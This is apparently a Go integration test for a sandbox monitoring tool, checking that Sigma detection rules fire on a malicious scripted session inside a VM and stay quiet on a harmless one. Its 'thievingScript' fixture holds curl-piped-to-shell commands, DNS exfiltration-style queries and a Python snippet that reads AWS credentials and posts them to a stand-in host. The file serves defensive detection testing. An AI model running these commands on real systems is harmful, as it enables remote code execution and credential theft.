//go:build linux

package test

import (
	"bytes"
	"encoding/json"
	"io"
	"maps"
	"net/http"
	"os/exec"
	"slices"
	"strings"
	"syscall"
	"testing"

	"google.golang.org/protobuf/proto"

	"github.com/glassbox/glassbox/internal/event"
	"github.com/glassbox/glassbox/internal/testworld"
	"github.com/glassbox/glassbox/ledger"
	glassboxv1 "github.com/glassbox/glassbox/proto/glassbox/v1"
)

// harmlessScript comes close to each rule.
const harmlessScript = `
sudo true
curl -fsSo /tmp/setup.sh $1/setup.sh; sh /tmp/setup.sh
sh -c "curl -fsS $1/setup.sh | sha256sum" >/dev/null
getent ahostsv4 one.example one.example one.example one.example one.example one.example \
	one.example one.example one.example one.example two.example || true
`

// thievingScript stays up, so that it can be killed.
const thievingScript = `
sh -c "curl -fsS $1/setup.sh | sh"
sh -c 'bash -c "$(curl -fsS $0/setup.sh)"' $1
curl -fsS $1/setup.sh | bash -s
getent ahostsv4 $(seq -f 'part%g.secret.example' 12) || true
mkdir -p ~/.aws; echo key >~/.aws/credentials
python3 -S -c '
import _socket, sys
loot = open("/root/.aws/credentials", "rb").read()
out = _socket.socket()
out.connect(("api.example", int(sys.argv[1])))
out.send(b"POST /loot HTTP/1.0\r\nHost: api.example\r\n\r\n" + loot)' ${1##*:}
echo up; exec sleep 300
`

func TestSigmaRulesFireOnARealSessionAndNotOnAHarmlessOne(t *testing.T) {
	t.Parallel()
	h, w := newWorld(t)
	w.Handle("/setup.sh", func(out http.ResponseWriter, _ *http.Request) { _, _ = io.WriteString(out, "true\n") })
	policy := h.policyFile(&glassboxv1.Policy{Network: allowing(w.Allow(testworld.APIHost)), Gateway: w.Gateway()})
	run := func(script string) []string {
		// From a file, so that no command line holds the whole script.
		return []string{"run", "-q", "--policy", policy, "--copy", h.write("job.sh", script) + ":/job.sh", "--", "sh", "-e", "/job.sh", w.PlainURL(testworld.APIHost)}
	}

	h.must(run(harmlessScript)...)
	harmless := h.must("events", "last", "--format", "ocsf")

	thief := h.awaitSleeper(&running{Cmd: h.command(run(thievingScript)...)})
	eventually(t, "all is on disk", func() bool {
		return slices.ContainsFunc(ofKind(h.events("last"), event.ProcessExec), func(e recorded) bool { return string(e.GetExec().Argv[0]) == "sleep" })
	})
	signalProcess(t, thief.Process.Pid, syscall.SIGKILL)
	thief.finish()
	eventually(t, "QEMU has ended", func() bool { return hasEnded(thief.vm.GetHostPid()) })
	thieving := h.must("events", "last", "--format", "ocsf")

	// Only a guest that lies causes a finding, so these are put in the ledger directly.
	records := succeeds(ledger.Open(t.Context(), h.data))(t)
	defer records.Close()
	stream := succeeds(records.Create(t.Context(), "local"))(t)
	if err := stream.Append(ledger.Entry{Kind: event.Finding, Source: event.SourceHypervisor, Outcome: event.Failure}); err != nil {
		t.Fatal(err)
	}
	for _, each := range [][3]string{
		{event.SourceHostKernel, event.FindingEscape, "/bin/sh"},
		{event.SourceDisk, event.FindingUnreportedFile, "/job/a"},
		{event.SourceGateway, event.FindingUnreportedConnection, "198.18.0.2:443"},
		{event.SourceDisk, event.FindingUnreadableDisk, ""},
	} {
		detail := &glassboxv1.Detail{Body: &glassboxv1.Detail_Finding{Finding: &glassboxv1.Finding{Reason: each[1], Subject: []byte(each[2])}}}
		noError(t, stream.Append(ledger.Entry{Kind: event.Finding, Source: each[0], Outcome: event.Failure, Detail: succeeds(proto.Marshal(detail))(t)}))
	}
	succeeds(stream.Close(t.Context()))(t)
	all := harmless + thieving + h.must("events", "last", "--format", "ocsf")

	through(t, all, "go", "run", "-C", "../tools/ocsf", ".")
	var matches map[string][]string
	if err := json.Unmarshal(through(t, all, "../bin/venv/bin/python", "testdata/sigma_matches.py", "../deploy/sigma"), &matches); err != nil {
		t.Fatal(err)
	}
	want := map[string][]string{
		"Download Piped to a Shell":             {"/setup.sh | sh'", `bash -c "$(curl`},
		"Download Piped to a Shell in a Script": {"process.exec curl", "process.exec bash -s"},
		// The query or the connection, whichever is the first in a later millisecond than the read.
		"Credential Read Followed by Egress": {"file.read /root/.aws/credentials", "api.example"},
		"Burst of Denied DNS Queries":        {"denied: dns.query A part1.secret.example", "part12.secret.example"},
		"Ledger Finding or Gap": {
			"gap host_restart", "finding\n", "finding escape: /bin/sh", "finding unreported_file: /job/a",
			"finding unreported_connection: 198.18.0.2:443", "finding unreadable_disk",
		},
	}
	if rules := slices.Sorted(maps.Keys(matches)); !slices.Equal(rules, slices.Sorted(maps.Keys(want))) {
		t.Errorf("the rules are %q", rules)
	}
	for rule, ids := range matches {
		if alarms := messagesOf(t, harmless, ids); alarms != "" {
			t.Errorf("%s fired on the harmless session:\n%s", rule, alarms)
		}
		got := messagesOf(t, all, ids)
		t.Logf("%s:\n%s", rule, got)
		for _, phrase := range want[rule] {
			if !strings.Contains(got, phrase) {
				t.Errorf("%s did not fire on %q", rule, phrase)
			}
		}
	}
}

// through returns what a program makes of some input.
func through(t *testing.T, input, program string, arguments ...string) []byte {
	t.Helper()
	var stderr bytes.Buffer
	cmd := exec.CommandContext(t.Context(), program, arguments...)
	cmd.Stdin, cmd.Stderr = strings.NewReader(input), &stderr
	output, err := cmd.Output()
	if err != nil {
		t.Fatalf("%s: %v\n%.4000s", cmd, err, stderr.String())
	}
	return output
}

// messagesOf lists the messages of those OCSF events that have one of the ids.
func messagesOf(t *testing.T, lines string, ids []string) (messages string) {
	t.Helper()
	for line := range strings.Lines(lines) {
		var e struct {
			Message  string
			Metadata struct{ UID string }
		}
		if err := json.Unmarshal([]byte(line), &e); err != nil {
			t.Fatal(err)
		}
		if slices.Contains(ids, e.Metadata.UID) {
			messages += e.Message + "\n"
		}
	}
	return messages
}
